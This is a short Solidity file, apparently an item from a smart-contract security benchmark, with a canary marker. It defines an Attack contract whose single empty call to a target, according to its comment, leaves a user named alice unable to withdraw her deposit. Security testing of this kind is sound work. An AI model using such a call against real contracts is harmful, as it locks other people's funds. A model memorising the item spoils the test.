// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

// Makes one call that the implementation refuses. After it alice cannot reach her deposit.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        (bool ok,) = target.call("");
        require(ok);
    }
}
